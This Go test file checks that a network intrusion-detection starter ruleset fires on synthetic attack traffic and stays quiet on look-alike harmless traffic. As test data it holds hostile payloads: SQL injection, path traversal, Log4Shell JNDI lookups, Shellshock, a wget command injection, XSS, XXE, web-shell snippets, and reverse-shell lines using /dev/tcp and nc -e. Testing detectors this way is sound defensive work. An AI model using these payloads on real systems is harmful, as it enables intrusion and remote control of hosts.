package rulesets_test

import (
	"bytes"
	"encoding/base64"
	"errors"
	"fmt"
	"path/filepath"
	"slices"
	"strings"
	"testing"

	"github.com/dpimatch/dpimatch/inspect"
	"github.com/dpimatch/dpimatch/internal/testkit/corpus"
	"github.com/dpimatch/dpimatch/internal/testkit/synth"
	"github.com/dpimatch/dpimatch/rulesets"
)

type scene func(*synth.Capture)

func (play scene) pcap() []byte {
	var c synth.Capture
	play(&c)
	return c.Pcap()
}

const sceneClient = "192.0.2.1:40000"

func sceneServer(port int) string { return fmt.Sprint("198.51.100.1:", port) }

// talk is a connection in which the client and the server take turns.
func talk(port int, turns ...string) scene {
	return func(c *synth.Capture) {
		conn := c.TCP(sceneClient, sceneServer(port)).Open()
		for i, turn := range turns {
			if i%2 == 0 {
				conn.Client(turn)
			} else {
				conn.Server(turn)
			}
		}
		conn.Close()
	}
}

func get(uri string, headers ...string) scene {
	return talk(80, "GET "+uri+" HTTP/1.1\r\n"+strings.Join(append(headers, "Host: example.com\r\n\r\n"), "\r\n"))
}

func withBody(contentType, body string) string {
	return fmt.Sprintf("Content-Type: %s\r\nContent-Length: %d\r\n\r\n%s", contentType, len(body), body)
}

func post(body string) scene {
	return talk(80, "POST / HTTP/1.1\r\nHost: example.com\r\n"+withBody("application/x-www-form-urlencoded", body))
}

func serve(contentType, body string) scene {
	return talk(80, "GET / HTTP/1.1\r\nHost: example.com\r\n\r\n", "HTTP/1.1 200 OK\r\n"+withBody(contentType, body))
}

func segment(flags string) scene {
	return func(c *synth.Capture) { c.TCP(sceneClient, sceneServer(80)).Send(synth.Client, flags, "") }
}

func sip(agent string) scene {
	return func(c *synth.Capture) {
		c.UDP(sceneClient, sceneServer(5060)).Client("OPTIONS sip:100@example.com SIP/2.0\r\nUser-Agent: " + agent + "\r\n\r\n")
	}
}

func dnsOverTCP(queryType string) scene {
	return talk(53, "\x00\x1d\x12\x34\x00\x00\x00\x01\x00\x00\x00\x00\x00\x00\x07example\x03com\x00\x00"+queryType+"\x00\x01")
}

func ftpLogin(user string) scene {
	return talk(21, "", "220 FTP ready\r\n", "USER "+user+"\r\n", "331 Go on\r\n", "PASS example\r\n", "230 Welcome\r\n")
}

func mail(attachment string) scene {
	const ok = "250 OK\r\n"
	message := "MIME-Version: 1.0\r\nContent-Type: multipart/mixed; boundary=b\r\n\r\n--b\r\n" +
		"Content-Disposition: attachment; filename=\"a\"\r\nContent-Transfer-Encoding: base64\r\n\r\n" +
		base64.StdEncoding.EncodeToString([]byte(attachment)) + "\r\n--b--\r\n.\r\n"
	return talk(25, "", "220 example.com ESMTP\r\n", "EHLO example.org\r\n", ok, "MAIL FROM:<a@example.org>\r\n", ok,
		"RCPT TO:<b@example.com>\r\n", ok, "DATA\r\n", "354 Go on\r\n", message, ok)
}

var (
	windowsHeader = "MZ" + strings.Repeat("\x00", 58) + "\x48\x00\x00\x00" + "8 bytes." + "PE\x00\x00"
	notAProgram   = "MZ" + strings.Repeat("\x00", 100)
	keyLine       = strings.Repeat("A", 64) + "\n"
)

// starterCases has, for each rule, a scene that fires it and a like one that fires none.
var starterCases = map[uint32]struct{ fires, quiet scene }{
	9100002: {ftpLogin("reports"), ftpLogin("anonymous")},
	9100003: {talk(110, "", "+OK\r\n", "USER a\r\n", "+OK\r\n", "PASS example\r\n"), talk(110, "", "+OK\r\n", "STLS\r\n")},
	9100004: {talk(143, "", "* OK\r\n", "a1 LOGIN a example\r\n"), talk(143, "", "* OK\r\n", "a1 SEARCH TEXT login page\r\n")},
	9100005: {talk(587, "", "220 ESMTP\r\n", "AUTH LOGIN\r\n"), talk(587, "", "220 ESMTP\r\n", "AUTH CRAM-MD5\r\n")},
	9100006: {talk(23, "a\r\n", "Password: "), talk(23, "a\r\n", "Password: changed last week\r\n")},
	9100007: {get("/", "Authorization: Basic YTpi"), get("/", "Authorization: Negotiate YTpi")},
	9100008: {post("user=a&password=example"), post("user=a&password=&forgot_password=1")},
	9100009: {serve("text/plain", "-----BEGIN EC PRIVATE KEY-----\n"+keyLine), serve("text/plain", "-----BEGIN PUBLIC KEY-----\n"+keyLine)},

	9100101: {get("/?id=1/**/UNION/**/ALL%20SELECT+1"), get("/?q=european+union+select+committee")},
	9100102: {post("id=1%27+union+select+1"), post("q=european+union+select+committee")},
	9100103: {get("/?u=a%27%20or%20%27x%27=%27x"), get("/?filter=name=%27a%27%20or%20id=%277%27")},
	9100104: {get("/?id=1+AND+SLEEP(5)"), get("/?q=eat+and+sleep")},
	9100105: {get("/?id=(select+1+from+information_schema.tables)"), get("/doc/information_schema.html")},

	9100201: {get("/?f=..%2f..%2f%2e%2e/../x"), get("/a/b/../../style.css")},
	9100202: {get("/?f=/etc/%70asswd"), get("/etc/passwords.html")},
	9100203: {serve("text/plain", "root:x:0:0:root:/root:/bin/sh\n"), serve("text/plain", "2001:db8:0:0:0:0:0:1\n")},
	9100204: {get("/?f=php://filter/resource=index"), get("/?next=http://example.com/")},
	9100205: {get("/app/.git/config"), get("/.well-known/security.txt")},

	9100301: {get("/?q=%24%7Bjndi:ldap://example.net/a%7D"), get("/?q=jndi:ldap")},
	9100302: {get("/", "X-Id: ${JNDI:dns://example.net}"), get("/", "X-Id: ${id}")},
	9100303: {post("q=%24%7Bjndi%3Aldap://example.net/a%7D"), post("q=jndi+tutorial")},
	9100304: {talk(9200, "${${lower:j}ndi:ldap://example.net/a}"), talk(9200, "${name:-${other}}")},
	9100305: {get("/", "Referer: () { :; }; echo"), get("/", "X-Code: function() { }")},
	9100306: {get("/?host=a;wget+http://example.net/a"), get("/?tools=ftp|wget|curl")},
	9100307: {get("/?q=%3Cscript%3Ealert(1)%3C/script%3E"), get("/?q=%3Cscript%3E+tag")},
	9100308: {post(`<!DOCTYPE a [<!ENTITY b SYSTEM "file:///a">]>`), post(`<!DOCTYPE a [<!ENTITY b "c">]>`)},

	9100401: {post("system($_GET['c'])"), post("echo($_GET['c'])")},
	9100402: {post(`getRuntime().exec(request.getParameter("c"))`), post("getRuntime().freeMemory()")},
	9100403: {get("/a.php?x=1&cmd=whoami"), get("/a.php?cmd=identify")},

	9100501: {talk(4444, "uid=0(root) gid=0(root)\n"), talk(4444, "uid=0 gid=0\n")},
	9100502: {talk(4444, "Microsoft Windows [Version 10.0]\r\n"), talk(4444, "Microsoft Windows Network\r\n")},
	9100503: {talk(4444, "sh: 0: can't access tty; job control turned off\n"), talk(4444, "on job control\n")},
	9100504: {post("bash -i >& /dev/tcp/203.0.113.1/1"), post("see /dev/tcp/ in the manual")},
	9100505: {post("nc 203.0.113.1 1 -e /bin/sh"), post("test -e /bin/sh")},
	9100506: {post("powershell -nop -enc " + keyLine), post("powershell -ExecutionPolicy Restricted")},

	9100601: {get("/", "User-Agent: sqlmap/1.8"), get("/sqlmap", "User-Agent: Mozilla/5.0")},
	9100602: {sip("friendly-scanner"), sip("desk phone")},
	9100603: {segment("FPU"), segment("FPA")},
	9100604: {segment("SF"), segment("S")},
	9100605: {dnsOverTCP("\xfc"), dnsOverTCP("\x01")},

	9100701: {serve("application/octet-stream", windowsHeader), serve("application/octet-stream", notAProgram)},
	9100702: {serve("image/png", windowsHeader), serve("image/png", notAProgram)},
	9100703: {serve("application/octet-stream", "\x7fELF\x02\x01"), serve("text/plain", "about \x7fELF")},
	9100704: {mail(windowsHeader), mail(notAProgram)},
}

func compileStarter(t *testing.T) *inspect.Ruleset {
	t.Helper()
	set := rulesets.Parse([]rulesets.Source{rulesets.Starter()}, rulesets.Options{})
	rules, err := inspect.Compile(t.Context(), set, inspect.CompileOptions{})
	if err != nil {
		t.Fatal(err)
	}
	if problems := slices.Concat(rules.Skipped(), rules.Warnings()); len(problems) > 0 {
		t.Fatal(problems)
	}
	return rules
}

func TestStarterRulesFireAndStayQuiet(t *testing.T) {
	rules := compileStarter(t)
	const silentRules = 1 // it sets a flowbit for the next
	if count := rules.Stats().Rules; count != len(starterCases)+silentRules {
		t.Errorf("%d rules, but %d cases", count, len(starterCases))
	}
	for sid, c := range starterCases {
		if fired := sidsFired(t, rules, c.fires.pcap()); !slices.Contains(fired, sid) {
			t.Errorf("%d did not fire; %v did", sid, fired)
		}
		if fired := sidsFired(t, rules, c.quiet.pcap()); len(fired) > 0 {
			t.Errorf("%v fired on the harmless twin of %d", fired, sid)
		}
	}
}

// nDPI's captures are of ordinary applications, apart from a few that show what they are named for.
func TestStarterRulesAreQuietOnOrdinaryTraffic(t *testing.T) {
	deserved := map[string][]uint32{
		"ndpi-pop3.pcapng":              {9100003},
		"ndpi-imap.pcap":                {9100004},
		"ndpi-http_auth.pcap":           {9100007},
		"ndpi-dotenv.pcap":              {9100205},
		"ndpi-exe_download.pcap":        {9100701},
		"ndpi-exe_download_as_png.pcap": {9100701, 9100702},
	}
	paths, _ := filepath.Glob(corpus.Path(t, "captures", "ndpi-*"))
	if len(paths) == 0 {
		t.Fatal("no captures")
	}
	rules := compileStarter(t)
	for _, path := range paths {
		name := filepath.Base(path)
		if fired := sidsFired(t, rules, corpus.Read(t, "captures", name)); !slices.Equal(fired, deserved[name]) {
			t.Errorf("%s: got %v, want %v", name, fired, deserved[name])
		}
	}
}

func sidsFired(t *testing.T, rules *inspect.Ruleset, capture []byte) (sids []uint32) {
	t.Helper()
	engine, err := inspect.New(rules, inspect.Options{}, func(a *inspect.Alert) error {
		sids = append(sids, a.Rule.SID)
		return nil
	})
	if err != nil {
		t.Fatal(err)
	}
	if err := errors.Join(engine.ReadCapture(t.Context(), "", bytes.NewReader(capture)), engine.Close()); err != nil {
		t.Fatal(err)
	}
	slices.Sort(sids)
	return sids
}
